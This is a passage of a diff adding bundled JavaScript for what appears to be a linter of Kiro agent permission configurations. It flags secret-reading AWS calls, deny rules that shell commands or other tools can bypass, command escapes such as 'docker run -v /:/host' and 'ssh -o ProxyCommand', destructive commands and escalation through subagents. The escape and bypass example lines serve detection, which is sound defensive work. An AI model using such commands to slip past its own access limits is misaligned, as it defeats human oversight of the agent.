+function grantsOf(holder, scope, kind, capability) {
+    const sought = typeof kind === 'string' ? risk(kind) : kind;
+    const through = capability ?? sought.capability;
+    if (!holder.capabilities.includes(through))
+        return [];
+    const policy = holder.access(through);
+    const declared = anyOf(policy.filter((item) => item.decision === 'allow' && originOf(item)).map(({ language }) => language));
+    const examples = new Examples(scope.solver, through);
+    const grants = [];
+    let left = declared === NOTHING ? NOTHING : allOf([unprompted(policy), declared]);
+    for (let round = 0; left !== NOTHING && round < MOST_GRANTS_OF_A_KIND; round++) {
+        const resource = examples.risky(left, sought);
+        if (resource === undefined)
+            break;
+        const grant = grantOf(policy, through, resource);
+        if (grant)
+            grants.push(grant);
+        left = without(left, decide(policy, resource).language);
+    }
+    return grants;
+}
+/** "`shell` in `allowedTools` lets the agent …". */
+const grants_hitOf = ({ origin, example, clause }, lets, advice, key = '') => ({
+    origin,
+    example,
+    key,
+    blanket: clause.match === EVERYTHING,
+    message: `${capitalized(origin.label)} lets the agent ${lets}. ${advice}`,
+});
+/** The first words of a command, which name it whatever its pattern looks like. */
+const commandName = ({ example }) => example.resource.split(' ').slice(0, 2).join(' ');
+
+;// CONCATENATED MODULE: ./lib/src/rules/broad-aws.js
+
+
+const READS_SECRET = 'secretsmanager:get-secret-value';
+const broadAws = {
+    id: 'broad-aws',
+    level: 'warning',
+    summary: 'AWS calls that create credentials or return secrets run without asking.',
+    aboutGrants: true,
+    holder(holder, scope) {
+        const hits = ['awsIdentity', 'awsSecrets'].flatMap((name) => grantsOf(holder, scope, name).map((grant) => {
+            const hit = grants_hitOf(grant, `${risk(name).phrase} without asking, as in ${grant.shown}`, 'Allow single operations, and deny `iam`, `sts` and `secretsmanager`.', name);
+            return { ...hit, level: grant.origin.label.includes('autoAllowReadonly') ? 'notice' : 'warning' };
+        }));
+        if (hits.length > 0 || !holder.agent || !allows(holder.access('aws'), READS_SECRET))
+            return hits;
+        const message = `By default Kiro runs read-only AWS calls without asking, \`${READS_SECRET}\` among them. Set \`autoAllowReadonly\` to \`false\` for \`aws\`.`;
+        return [
+            {
+                origin: holder.agent.origin,
+                level: 'notice',
+                key: 'awsSecrets',
+                example: grants_actionOf('aws', READS_SECRET),
+                message,
+            },
+        ];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/bypassable-deny.js
+
+
+
+
+
+
+
+const WAYS_AROUND = {
+    fs_read: { tools: ['grep', 'code_search'], commands: ['cat', 'head', 'tail', 'grep .', 'base64'] },
+    fs_write: { tools: ['code_edit'], commands: ['tee', 'cp example', 'mv example', 'sed -i 1d'] },
+};
+const declaredDenies = (access, capability) => {
+    const declared = anyOf(access(capability)
+        .filter((item) => item.decision === 'deny' && originOf(item))
+        .map(({ language }) => language));
+    return declared === NOTHING ? NOTHING : allOf([forbidden(rulesOf(access(capability))), declared]);
+};
+function bypassable_deny_hitOf(access, capability, resource, example, how) {
+    const origin = originOf(decide(rulesOf(access(capability)), resource));
+    return origin
+        ? [{ origin, key: capability, example, message: `The deny by ${origin.label} is easy to get around: ${how}` }]
+        : [];
+}
+function aroundPaths(access, capability, { solver, workspace }) {
+    const { tools, commands } = WAYS_AROUND[capability];
+    const isOpen = (way) => unprompted(access(way)) !== NOTHING;
+    const denied = isOpen('shell') || tools.some(isOpen) ? declaredDenies(access, capability) : NOTHING;
+    if (denied === NOTHING)
+        return [];
+    const examples = new Examples(solver, capability, workspace);
+    const path = examples.risky(denied, risk('readSecrets')) ??
+        examples.plain(allOf([denied, IN_WORKSPACE])) ??
+        examples.plain(denied);
+    if (path === undefined)
+        return [];
+    const command = commands
+        .map((start) => `${start} ${displayPath(path)}`)
+        .find((line) => allows(access('shell'), line));
+    if (command !== undefined) {
+        return bypassable_deny_hitOf(access, capability, path, grants_actionOf('shell', command), `${text_code(command)} runs without asking, and path rules do not bind the shell. Allow fewer commands.`);
+    }
+    const tool = tools.find((way) => allows(access(way), path));
+    if (!tool)
+        return [];
+    const how = `the ${text_code(tool.replace(/_.*/, ''))} tool inherits no deny, and reaches ${text_code(displayPath(path))} without asking. Take it out of \`tools\`.`;
+    return bypassable_deny_hitOf(access, capability, path, grants_actionOf(tool, path), how);
+}
+function aroundGit(access) {
+    const policy = access('shell');
+    const command = ['push', 'push --force', 'reset --hard', 'commit -m example'].find((rest) => allows(policy, `git -C . ${rest}`) && decide(policy, `git ${rest}`).decision === 'deny');
+    if (command === undefined || risk('anyCommand').proof.some((line) => allows(policy, line)))
+        return [];
+    const line = `git -C . ${command}`;
+    return bypassable_deny_hitOf(access, 'shell', `git ${command}`, grants_actionOf('shell', line), `${text_code(line)} runs without asking. Allow single subcommands instead of all of Git.`);
+}
+const bypassableDeny = {
+    id: 'bypassable-deny',
+    level: 'warning',
+    summary: 'What one rule denies, the agent can do another way without asking.',
+    holder: ({ access, agent }, scope) => agent
+        ? [...aroundPaths(access, 'fs_read', scope), ...aroundPaths(access, 'fs_write', scope), ...aroundGit(access)]
+        : [],
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/command-escape.js
+
+
+
+/** Ordinary tools with an option or a subcommand that starts another program. */
+const THROUGH_OPTIONS = [
+    'git -c alias.run=!any-program run',
+    'npm exec any-package',
+    'npm install any-package',
+    'pip install any-package',
+    'find . -exec any-program {} +',
+    `awk 'BEGIN { system("any-program") }'`,
+    'docker run -v /:/host any-image',
+    'ssh -o ProxyCommand=any-program host',
+];
+const escapes = lazy(() => ({ ...risk('anyProgram'), examples: [...risk('anyProgram').examples, ...THROUGH_OPTIONS] }));
+const commandEscape = {
+    id: 'command-escape',
+    level: 'warning',
+    summary: 'An allowed command can start any other program.',
+    aboutGrants: true,
+    holder: (holder, scope) => grantsOf(holder, scope, escapes())
+        .filter(({ origin }) => !origin.label.includes('autoAllowReadonly'))
+        .map((grant) => grants_hitOf(grant, `start any program without asking, as in ${grant.shown}`, 'Allow whole commands, or single subcommands.', commandName(grant))),
+};
+
+;// CONCATENATED MODULE: ./lib/src/kiro/v2/tools.js
+
+
+
+
+
+
+
+const tool = (spellings, settingsKeys = '') => ({
+    spellings: spellings.split(' '),
+    settingsKeys: settingsKeys.split(' ').filter(Boolean),
+});
+const tools_code = tool('code');
+const V2_TOOLS = {
+    fs_read: tool('read fs_read fsRead', 'read fsRead fs_read'),
+    fs_write: tool('write fs_write fsWrite', 'write fsWrite fs_write'),
+    shell: tool('shell execute_bash execute_cmd executeCmd', 'shell execute_bash executeBash executeCmd execute_cmd'),
+    aws: tool('use_aws aws', 'use_aws useAws aws'),
+    grep: tool('grep', 'grep'),
+    glob: tool('glob', 'glob'),
+    code_search: tools_code,
+    code_edit: tools_code,
+    web_fetch: tool('web_fetch', 'web_fetch webFetch'),
+    web_search: tool('web_search'),
+    context: tool('knowledge'),
+    subagent: tool('subagent use_subagent agent_crew', 'crew agent_crew agentCrew subagent use_subagent'),
+};
+/** Tools that touch nothing outside the agent, or that only the classic client has. */
+const OTHER_V2_TOOLS = 'introspect todo todo_list task tool_search thinking report report_issue gh_issue session summary switch_to_execution delegate'.split(' ');
+const settingsOf = (agent, capability) => agent.get('toolsSettings')?.first(...(V2_TOOLS[capability]?.settingsKeys ?? []));
+const fits = (entry, names) => names.some((name) => contains(v2Name(entry).language, name));
+function offersTool(entry, { spellings }) {
+    if (entry === '*' || entry === '@builtin' || spellings.includes(entry))
+        return true;
+    return entry.startsWith('@builtin/')
+        ? fits(entry.slice('@builtin/'.length), spellings)
+        : fits(entry, spellings.slice(0, 1));
+}
+const trustsTool = (entry, { spellings }) => /^@builtin\/?$/.test(entry) || fits(entry, [...spellings, ...spellings.map((name) => `@builtin/${name}`)]);
+const offeredMcpTools = dialect('offered MCP tools', (entry) => {
+    if (entry === '*')
+        return EVERYTHING;
+    const [, server, name] = /^@([^/]+)(?:\/(.*))?$/s.exec(entry) ?? [];
+    if (server === undefined || server === 'builtin')
+        return NOTHING;
+    return matching(`${server}/`, !name ? ANY_TEXT : /[*?]/.test(name) ? parseGlobset(name) : name);
+});
+/** An entry is tried on `@server/tool`, so a glob must begin with something that the `@` can match. */
+const trustedMcpTools = dialect('trusted MCP tools', (entry) => {
+    if (/^@builtin(\/|$)/.test(entry))
+        return NOTHING;
+    if (!/[*?]/.test(entry))
+        return offeredMcpTools(entry).language;
+    if (/^[@?]/.test(entry))
+        return matching(parseGlobset(entry.slice(1)));
+    if (entry.startsWith('*'))
+        return matching(parseGlobset(entry.replace(/^\*+[@?]?/, '*')));
+    return /^[[{\\]/.test(entry) ? EVERYTHING : NOTHING;
+});
+const selector = (ofBuiltIn, ofMcp) => memoize((capability) => {
+    const builtIn = V2_TOOLS[capability];
+    if (capability === 'mcp')
+        return (entry) => ofMcp(entry).language;
+    return memoize((entry) => (builtIn && ofBuiltIn(entry, builtIn) ? EVERYTHING : NOTHING));
+});
+const offeredBy = selector(offersTool, offeredMcpTools);
+const trustedBy = selector(trustsTool, trustedMcpTools);
+/** The entries of a list of tools that select something. A whole tool is a cause of its own, apart from the list. */
+function selecting(entries, select) {
+    const selected = [];
+    for (const entry of entries) {
+        const language = select(entry.text);
+        if (language === EVERYTHING)
+            selected.push({ language, origin: relabel(entry, () => entry.label) });
+        else if (language !== NOTHING)
+            selected.push({ language, origin: entry });
+    }
+    return selected;
+}
+const trustIn = (agent, capability) => selecting(strings(agent.get('allowedTools')), trustedBy(capability));
+
+;// CONCATENATED MODULE: ./lib/src/kiro/server-tools.js
+
+
+
+
+
+
+const toolsOfServer = (name) => matching(`${name}/`, ANY_TEXT);
+const toolGlob = dialect('tool glob', (source) => {
+    const slash = source.indexOf('/') + 1;
+    return /[*?]/.test(source) ? matching(source.slice(0, slash), parseGlobset(source.slice(slash))) : exactly(source);
+});
+/** The tools that `disabled` and `disabledTools` take away. Only V2 reads a glob there. */
+function disabledTools(servers, engine) {
+    return servers.flatMap((server) => {
+        const disabled = server.get('disabled');
+        if (disabled?.value === true)
+            return [clause('absent', toolsOfServer(server.name), disabled)];
+        return strings(server.get('disabledTools')).map((entry) => {
+            const name = `${server.name}/${entry.text}`;
+            return clause('deny', engine === 'v2' ? toolGlob(name).language : exactly(name), entry);
+        });
+    });
+}
+function autoApprovedTools(servers) {
+    return servers.flatMap((server) => strings(server.get('autoApprove')).map((entry) => clause('allow', entry.text === '*' ? toolsOfServer(server.name) : exactly(`${server.name}/${entry.text}`), relabel(entry, () => entry.label, 'autoApprove'))));
+}
+/** The key that makes an agent see `mcp.json`, if it is on. */
+const includeMcpJson = (agent) => [agent.first('includeMcpJson', 'useLegacyMcpJson')].find((flag) => flag?.value === true);
+/** What `mcp.json` by itself offers and approves. V2 ignores `autoApprove`, and V3 reads no glob in `disabledTools`. */
+function sharedTools(servers, engines) {
+    const declared = servers.map((server) => ({ language: toolsOfServer(server.name), origin: server }));
+    const underV3 = engines.includes('v3');
+    const disabled = disabledTools(servers, underV3 ? 'v3' : 'v2');
+    const onlyUnderV2 = engines.length > 1
+        ? disabledTools(servers, 'v2').filter((item, index) => item.language !== disabled[index]?.language)
+        : [];
+    return [
+        clause('absent', EVERYTHING, 'There is no such server.', declared),
+        ...disabled,
+        ...(underV3 ? autoApprovedTools(servers) : []),
+        ...onlyUnderV2,
+    ];
+}
+
+;// CONCATENATED MODULE: ./lib/src/kiro/v3/tools.js
+
+
+
+
+
+
+
+
+const tools = (capability, ids, tags, oldNames = '') => ids
+    .split(' ')
+    .map((id) => ({ id, capability, tags: tags.split(' '), oldNames: oldNames.split(' ').filter(Boolean) }));
+const V3_TOOLS = [
+    ...tools('fs_read', 'read_file list_directory', 'read @builtin', 'fs_read fsRead'),
+    ...tools('fs_read', 'file_search', 'read @builtin', 'glob'),
+    ...tools('fs_read', 'grep_search', 'read @builtin', 'grep'),
+    ...tools('fs_read', 'code', 'read @builtin'),
+    ...tools('fs_write', 'fs_write fs_append str_replace delete_file', 'write @builtin', 'fs_write fsWrite'),
+    ...tools('shell', 'execute_bash execute_pwsh control_bash_process control_pwsh_process', 'shell @builtin', 'execute_bash execute_cmd executeCmd'),
+    ...tools('web_fetch', 'web_fetch', 'web @builtin'),
+    ...tools('web_search', 'remote_web_search', 'web @builtin', 'web_search'),
+    ...tools('subagent', 'invoke_sub_agent', 'subagent @subagent @subagent-explicit @builtin', 'use_subagent agent_crew'),
+    ...tools('context', 'knowledge', 'context @builtin'),
+    ...tools('diagnostics', 'get_diagnostics', '@builtin'),
+    ...tools('power', 'kiro_powers', '@powers @builtin'),
+];
+const OTHER_V3_SELECTORS = ['spec', '@mcp', 'disclose_context', 'get_process_output', 'list_processes'];
+const toolsOf = memoize((capability) => V3_TOOLS.filter((tool) => tool.capability === capability));
+const selectorGlob = memoize((selector) => parseWildcard(selector, { question: true }));
+function selects(selector, tool) {
+    const name = selector.replace(/^@builtin\/(?=.)/, '');
+    return tool.tags.includes(name) || matches(selectorGlob(name), tool.id);
+}
+const offers = (selector, tool) => selects(selector, tool) || tool.oldNames.includes(selector.replace(/^@builtin\//, ''));
+function selectedMcpTools(selector) {
+    if (selector === '*' || selector === '@mcp')
+        return EVERYTHING;
+    const [, server, name] = /^@([^/]+)(?:\/(.*))?$/s.exec(selector) ?? [];
+    if (server === undefined || V3_TOOLS.some((tool) => tool.tags.includes(`@${server}`)))
+        return NOTHING;
+    if (!name && !/[*?]/.test(server))
+        return toolsOfServer(server);
+    return matching(selectorGlob(`${server}/${name === undefined || name === '' ? '*' : name}`));
+}
+const selectedAgents = (selector) => selector.startsWith('subagent/') ? matching(selectorGlob(selector.slice('subagent/'.length))) : NOTHING;
+/** The entries of `tools`, which front matter may give as one string with commas. */
+function selectorsIn(list) {
+    if (typeof list?.value !== 'string')
+        return strings(list).map((node) => ({ text: node.text, node }));
+    return list.text
+        .split(',')
+        .map((text) => ({ text: text.trim(), node: list }))
+        .filter(({ text }) => text !== '');
+}
+const offering = memoize((capability) => memoize((selector) => {
+    if (capability === 'mcp')
+        return selectedMcpTools(selector);
+    if (toolsOf(capability).some((tool) => offers(selector, tool)))
+        return EVERYTHING;
+    return capability === 'subagent' ? selectedAgents(selector) : NOTHING;
+}));
+function offersIn(list, capability) {
+    if (typeof list?.value !== 'string')
+        return selecting(strings(list), offering(capability));
+    const language = anyOf(selectorsIn(list).map(({ text }) => offering(capability)(text)));
+    return language === NOTHING ? [] : [{ language, origin: list }];
+}
+/** A capability goes only when every tool for it that `tools` selects is excluded. */
+function exclusions(list, excluded, capability) {
+    const absent = ({ language, origin }) => clause('absent', language, origin);
+    if (capability === 'mcp')
+        return selecting(excluded, selectedMcpTools).map(absent);
+    const selectors = selectorsIn(list).map(({ text }) => text);
+    const offered = toolsOf(capability).filter((tool) => selectors.some((selector) => offers(selector, tool)));
+    const [last, ...others] = offered.map((tool) => excluded.find((entry) => selects(entry.text, tool)));
+    if (last && others.every(Boolean))
+        return [
+            clause('absent', EVERYTHING, relabel(last, () => last.label)),
+        ];
+    // `invoke_sub_agent` can start any agent, so excluding one agent's own tool counts only without it.
+    const startsAny = selectors.some((selector) => ['*', '@builtin', 'invoke_sub_agent'].includes(selector));
+    return capability === 'subagent' && !startsAny ? selecting(excluded, selectedAgents).map(absent) : [];
+}
+const NEEDS_NO_TOOL = ['skill', 'sandbox_network', 'workflow', 'sessions'];
+/** The clauses that refuse what an agent has no tool for. */
+function toolGate(agent, capability, toolsKey) {
+    if (NEEDS_NO_TOOL.includes(capability))
+        return [];
+    const list = agent.get(toolsKey);
+    const flag = capability === 'mcp' ? includeMcpJson(agent) : capability === 'power' ? agent.get('includePowers') : undefined;
+    const flagged = flag?.value === true ? [{ language: EVERYTHING, origin: flag }] : [];
+    const excluded = strings(agent.get('excludedTools'));
+    return [
+        unlessOffered([...offersIn(list, capability), ...flagged]),
+        ...(excluded.length > 0 ? exclusions(list, excluded, capability) : []),
+    ];
+}
+
+;// CONCATENATED MODULE: ./lib/src/kiro/matchers.js
+
+
+
+
+
+
+
+
+
+// Hooks of both engines are matched on V3's tool ids, so that a migrated guard compares with its old form.
+const V3_IDS_OF_V2_TOOLS = {
+    fs_read: ['read_file', 'list_directory'],
+    grep: ['grep_search'],
+    glob: ['file_search'],
+    code_search: ['code'],
+    aws: ['use_aws'],
+};
+const matchers_idsOf = (capability) => V3_IDS_OF_V2_TOOLS[capability] ?? V3_TOOLS.filter((tool) => tool.capability === capability).map(({ id }) => id);
+const TOOL_IDS = unique([
+    'execute_bash',
+    'fs_write',
+    ...V3_TOOLS.map(({ id }) => id),
+    'use_aws',
+    ...OTHER_V2_TOOLS,
+]);
+const mcpTools = lazy(() => matching(wholeRegex('mcp_[^_\\s].*_\\S+')));
+const allTools = lazy(() => anyOf([...TOOL_IDS.map(exactly), mcpTools()]));
+function mcpSelector(selector) {
+    const [, server, tool = '*'] = /^@([^/]+)(?:\/(.+))?$/s.exec(selector.toLowerCase()) ?? [];
+    if (server === undefined || server === 'builtin')
+        return NOTHING;
+    return allOf([mcpTools(), server === 'mcp' ? EVERYTHING : matching(selectorGlob(`mcp_${server}_${tool}`))]);
+}
+/** A name, a glob or an `@` selector; never a regex. */
+const v2Matcher = dialect('V2 matcher', (source) => {
+    if (source === '*')
+        return allTools();
+    const fits = (name) => source === '@builtin' || contains(v2Name(source.replace(/^@builtin\//, '')).language, name);
+    const named = Object.entries(V2_TOOLS).filter(([, tool]) => tool.spellings.some(fits));
+    const ids = [...named.flatMap(([capability]) => matchers_idsOf(capability)), ...OTHER_V2_TOOLS.filter(fits)];
+    return anyOf([...ids.map(exactly), mcpSelector(source)]);
+});
+/** An unanchored JavaScript regex. It is only compiled by the runtime, never run on it. */
+const jsRegex = dialect('JavaScript regex', (source) => {
+    try {
+        RegExp(source);
+    }
+    catch {
+        throw new InvalidPattern('it is not a valid regex');
+    }
+    if (/\\[AzpPaU<>]|\[[^\]]*(\[|&&|--|~~)|\[\^?\]/.test(source))
+        throw new UnprovablePattern('it uses syntax that differs between regex engines');
+    try {
+        return matching(parseRegex(source));
+    }
+    catch (error) {
+        throw error instanceof InvalidPattern ? new UnprovablePattern(error.message) : error;
+    }
+});
+/** A regex on the tool id. With no regex syntax in it, it is also a selector. */
+const v3Matcher = dialect('V3 matcher', (source) => {
+    const { language, error } = jsRegex(source);
+    const asRegex = allOf([allTools(), language]);
+    if (source === '*')
+        return allTools();
+    if (!/[\\^$()[\]{}|+]/.test(source)) {
+        return anyOf([
+            asRegex,
+            ...V3_TOOLS.filter((tool) => selects(source, tool)).map(({ id }) => exactly(id)),
+            mcpSelector(source),
+        ]);
+    }
+    if (error !== undefined)
+        throw new InvalidPattern(error);
+    return asRegex;
+});
+const fileGlob = dialect('hook glob', (source) => source.startsWith('!')
+    ? unprovable('hook glob', source, 'a leading `!` has no documented meaning')
+    : anyOf(expandGlob(source.replace(/^\.\//, '')).map((glob) => matching(parseSegments(glob.split('/'))))));
+const extensionOf = (extension) => matching(ANY_TEXT, `.${extension}`);
+
+;// CONCATENATED MODULE: ./lib/src/rules/support/missing-scripts.js
+const NOT_COMMITTED = /^\.\.|[$%{*]|(^|\/)(dist|build|out|target|bin|node_modules|\.?venv|vendor)\//;
+/** The script that a command plainly names, if neither it nor any other that the command may mean is there. */
+function missingScript({ scripts }, { workspace }) {
+    if (scripts.some((script) => workspace.script(script).id !== ''))
+        return undefined;
+    return scripts.find(({ path, entry, guessed }) => entry === undefined && !guessed && /\.\w+$|\//.test(path) && !NOT_COMMITTED.test(path))?.path;
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/dead-guard.js
+
+
+
+
+const firesOnAny = (hook, ids) => ids.some((id) => contains(hook.fires, id));
+/** The built-in tools that a word names under either engine. */
+const toolsNamed = (word) => TOOL_IDS.filter((id) => contains(v2Matcher(word).language, id) || (word === 'web' && contains(v3Matcher(word).language, id)));
+function matcherFault(hook, { solver }) {
+    const matcher = hook.matcher?.label ?? '';
+    if (hook.matcherError !== undefined)
+        return { message: `${matcher} does not compile, so the guard never fires.` };
+    if (hook.fires === NOTHING || solver.isEmpty(hook.fires)) {
+        return {
+            message: `${matcher} matches no tool, so the guard never fires. In a V2 agent a matcher is one name or glob, never a regex: write a hook for each tool.`,
+        };
+    }
+    const words = hook.matcherText.match(/(?<![@/\w])\w+(?![/\w])/g) ?? [];
+    const missed = words.find((word) => toolsNamed(word).length > 0 && !firesOnAny(hook, toolsNamed(word)));
+    if (missed === undefined)
+        return undefined;
+    const message = `${text_code(missed)} in ${matcher} names no tool there, so the guard never fires for it. Write ${text_code(toolsNamed(missed)[0] ?? '')}, or a tag such as \`shell\` on its own.`;
+    return { message, level: firesOnAny(hook, TOOL_IDS) ? 'warning' : 'error' };
+}
+function exitsWithOne(hook, { workspace }) {
+    const text = [hook.target, ...hook.scripts.map((script) => workspace.script(script).text)].join('\n');
+    return (/\bexit[ (]1\b/.test(text) && !/\bexit[ (]+(2|"?\$)|ermissionDecision|decision|^\s*(source|\.|exec) /m.test(text));
+}
+const deadGuard = {
+    id: 'dead-guard',
+    level: 'error',
+    summary: 'A hook that should check tool calls can never block one.',
+    launch(hook, scope) {
+        if (!('guard' in hook) || !hook.guard)
+            return [];
+        const fault = matcherFault(hook, scope);
+        if (fault)
+            return [{ ...fault, origin: hook.matcher ?? hook.origin, key: `matcher ${hook.target}` }];
+        const script = missingScript(hook, scope);
+        const about = (problem) => ({ origin: hook.origin, message: `${capitalized(hook.title)} ${problem}` });
+        if (script !== undefined)
+            return [
+                {
+                    ...about(`runs ${text_code(script)}, which is not in the repository. A guard that fails to start lets the call through.`),
+                    key: script,
+                },
+            ];
+        if (!exitsWithOne(hook, scope))
+            return [];
+        return [
+            {
+                ...about('exits with 1, but only 2 blocks a call. Write `exit 2`.'),
+                key: `exit ${hook.target}`,
+                level: 'warning',
+            },
+        ];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/access/delegation.js
+
+
+
+
+
+const startableIn = memoizeWeakly(() => new Map());
+/** The agents with an id in a language. A built-in delegate is set up like the default agent. */
+function agentsNamedBy(roster, ids) {
+    if (ids === NOTHING)
+        return [];
+    return cached(startableIn(roster), ids, () => [
+        ...[...roster.agents.values()].filter(({ id }) => contains(ids, id)),
+        ...(roster.builtInDelegates.some((id) => !roster.agents.has(id) && contains(ids, id)) ? [roster.fallback] : []),
+    ]);
+}
+/** Every agent that this one can start, directly or through others, with or without asking. */
+function delegatesOf(roster, agent) {
+    const direct = possible(agent.access('subagent'));
+    if (!roster.delegatesInherit || direct === NOTHING || direct === EVERYTHING)
+        return agentsNamedBy(roster, direct);
+    const session = possible(rulesOf(agent.access('subagent')));
+    const [hops, reached] = [new Set([direct]), new Set()];
+    for (const ids of hops) {
+        for (const delegate of agentsNamedBy(roster, ids)) {
+            if (!reached.has(delegate))
+                hops.add(allOf([session, possible(delegate.access('subagent'))]));
+            reached.add(delegate);
+        }
+    }
+    return [...reached];
+}
+/** The session's rules decide. The delegate brings its tools, its denies and its asks, but none of its allows. */
+function inherited(session, delegate) {
+    const atRank = (policy, rank) => unordered(policy).filter(({ decision }) => RANK[decision] === rank);
+    return [
+        ...atRank(delegate, RANK.deny),
+        ...atRank(session, RANK.deny),
+        ...atRank(delegate, RANK.forcedAsk),
+        ...session,
+    ];
+}
+/** What some delegates can do when an agent with this access starts them. */
+function throughDelegates(roster, parent, delegates, capability) {
+    if (delegates.length === 0)
+        return NO_ACCESS;
+    if (!roster.delegatesInherit)
+        return capability === 'subagent' ? NO_ACCESS : mostOf(delegates.map(({ access }) => access(capability)));
+    const session = rulesOf(parent(capability));
+    if (possible(roster.fallback.access(capability)) === NOTHING)
+        return NO_ACCESS;
+    if (delegates.includes(roster.fallback))
+        return session;
+    return mostOf(delegates.map(({ access }) => inherited(session, access(capability))));
+}
+const RISKY = ['shell', 'fs_write', 'fs_read', 'web_fetch', 'aws'];
+const worstFirst = (a, b) => severityRank(b.severity) - severityRank(a.severity);
+/** The agents that `after` starts without asking and that then do, unprompted, something risky that neither version could itself. */
+function escalations(roster, before, after) {
+    const starts = unprompted(after.access('subagent'));
+    const probes = RISKY.flatMap(risksOf)
+        .sort(worstFirst)
+        .map((risk) => {
+        const own = anyOf([before, after].map(({ access }) => unprompted(access(risk.capability))));
+        return {
+            risk,
+            resources: (risk.proof.length > 0 ? risk.proof : risk.examples).filter((resource) => !contains(own, resource)),
+        };
+    });
+    return agentsNamedBy(roster, starts)
+        .filter((delegate) => delegate !== roster.fallback || roster.delegatesInherit)
+        .flatMap((delegate) => {
+        const reach = memoize((capability) => unprompted(throughDelegates(roster, after.access, [delegate], capability)));
+        const worst = probes.find(({ risk, resources }) => resources.some((resource) => contains(reach(risk.capability), resource)));
+        const id = delegate === roster.fallback ? roster.builtInDelegates.find((name) => contains(starts, name)) : delegate.id;
+        return worst && id !== undefined ? [{ id, risk: worst.risk }] : [];
+    })
+        .sort((a, b) => worstFirst(a.risk, b.risk));
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/delegation-escalation.js
+
+
+
+
+const delegationEscalation = {
+    id: 'delegation-escalation',
+    level: 'warning',
+    summary: 'An agent can start, without asking, another that may do more than itself.',
+    aboutGrants: true,
+    agent(agent, roster) {
+        const starts = agent.access('subagent');
+        if (unprompted(starts) === NOTHING)
+            return [];
+        const hit = (id, can, level) => {
+            const origin = originOf(decide(starts, id));
+            const message = origin &&
+                `${capitalized(origin.label)} lets the agent start ${text_code(id)} without asking, which can ${can} although this agent cannot. Leave that start to a prompt.`;
+            return origin && message ? [{ origin, message, level, example: { capability: 'subagent', resource: id } }] : [];
+        };
+        const [worst] = escalations(roster, agent, agent);
+        if (worst)
+            return hit(worst.id, `${worst.risk.phrase} without asking`, worst.risk.name === 'printSecrets' ? 'notice' : undefined);
+        const lacking = ['shell', 'fs_write'].filter((capability) => possible(agent.access(capability)) === NOTHING);
+        const equipped = agentsNamedBy(roster, unprompted(starts)).find((delegate) => delegate.path !== '' &&
+            lacking.some((capability) => possible(throughDelegates(roster, agent.access, [delegate], capability)) !== NOTHING));
+        return equipped ? hit(equipped.id, 'change files', 'notice') : [];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/destructive-command.js
+
+
+const destructiveCommand = {
+    id: 'destructive-command',
+    level: 'warning',
+    summary: 'A command that destroys, publishes or deploys runs without asking.',
+    aboutGrants: true,
+    holder: (holder, scope) => ['destroy', 'publish'].flatMap((name) => grantsOf(holder, scope, name).map((grant) => grants_hitOf(grant, `${risk(name).phrase} without asking, as in ${grant.shown}`, 'Leave such a command to a prompt.', commandName(grant)))),
+};
+
+;// CONCATENATED MODULE: ./lib/src/kiro/v2/rules.js
+
+
+
+
+
+
+
+const PATH_LISTS = { dialect: v2Path, allow: 'allowedPaths', deny: 'deniedPaths' };
+const V2_LISTS = {
+    fs_read: PATH_LISTS,
+    fs_write: PATH_LISTS,
+    grep: PATH_LISTS,
+    glob: PATH_LISTS,
+    shell: { dialect: v2Regex, allow: 'allowedCommands', deny: 'deniedCommands', failsClosed: true },
+    web_fetch: { dialect: v2Regex, allow: 'trusted', deny: 'blocked', failsClosed: true },
+    aws: { dialect: v2AwsCall, allow: 'allowedServices', deny: 'deniedServices' },
+    subagent: { dialect: v2AgentName, allow: 'trustedAgents' },
+};
+const READS_WORKSPACE = clause('allow', IN_WORKSPACE, 'Kiro reads the workspace without asking.');
+const whenOn = (flag, decision, language) => flag?.value === true ? [clause(decision, language(), flag)] : [];
+function builtInAllows(capability, settings) {
+    const readOnly = settings?.get('autoAllowReadonly');
+    switch (capability) {
+        case 'shell':
+            return whenOn(readOnly, 'allow', readOnlyCommands);
+        case 'aws':
+            if (!readOnly)
+                return [clause('allow', readOnlyAwsCalls(), 'Kiro runs read-only AWS calls without asking.')];
+            return [clause(readOnly.value === true ? 'allow' : 'ask', readOnlyAwsCalls(), readOnly)];
+        case 'fs_read':
+        case 'grep':
+        case 'glob':
+        case 'code_search':
+            return [READS_WORKSPACE, ...whenOn(settings?.get('allowReadOnly'), 'allow', () => EVERYTHING)];
+        default:
+            return [];
+    }
+}
+function unavailableAgents(settings) {
+    const list = settings?.get('availableAgents');
+    const entries = strings(list).map((entry) => ({ language: v2AgentName(entry.text).language, origin: entry }));
+    return list && entries.length > 0 ? [clause('deny', EVERYTHING, list, entries)] : [];
+}
+function v2Rules(agent, capability) {
+    const settings = settingsOf(agent, capability);
+    const lists = V2_LISTS[capability];
+    const fromList = (decision, key) => {
+        if (!lists || !settings || key === undefined)
+            return [];
+        return strings(settings.get(key)).map((entry) => {
+            const { language, error } = lists.dialect(entry.text);
+            if (error === undefined || decision === 'allow' || !lists.failsClosed)
+                return clause(decision, language, entry);
+            return clause('deny', EVERYTHING, relabel(entry, () => `${entry.label}, which is invalid and so refuses everything`));
+        });
+    };
+    return {
+        denies: capability === 'subagent' ? unavailableAgents(settings) : fromList('deny', lists?.deny),
+        trust: trustIn(agent, capability).map(({ language, origin }) => clause('allow', language, origin)),
+        allows: [...fromList('allow', lists?.allow), ...builtInAllows(capability, settings)],
+        otherwise: capability === 'shell' ? whenOn(settings?.get('denyByDefault'), 'deny', () => EVERYTHING) : [],
+    };
+}
+/** The rules as one list. `screen` holds what no allow entry can approve. */
+function inOrder({ denies, trust, allows, otherwise }, screen) {
+    if (!screen || allows.length === 0)
+        return [...denies, ...trust, ...allows, ...otherwise];
+    const reason = 'Kiro screens out substitutions and options that start other programs.';
+    const screened = otherwise[0] ? { ...otherwise[0], language: screen() } : clause('ask', screen(), reason);
+    return [...denies, ...trust, screened, ...allows, ...otherwise];
+}
+
+;// CONCATENATED MODULE: ./lib/src/kiro/v3/built-in-rules.js
+
+
+
+
+
+
+const paths = (globs) => anyOf(globs.split(' ').map((glob) => v3Path(glob).language));
+const built_in_rules_regex = (source) => matching(wholeRegex(source));
+const protectedPaths = lazy(() => [
+    clause('deny', anyOf([
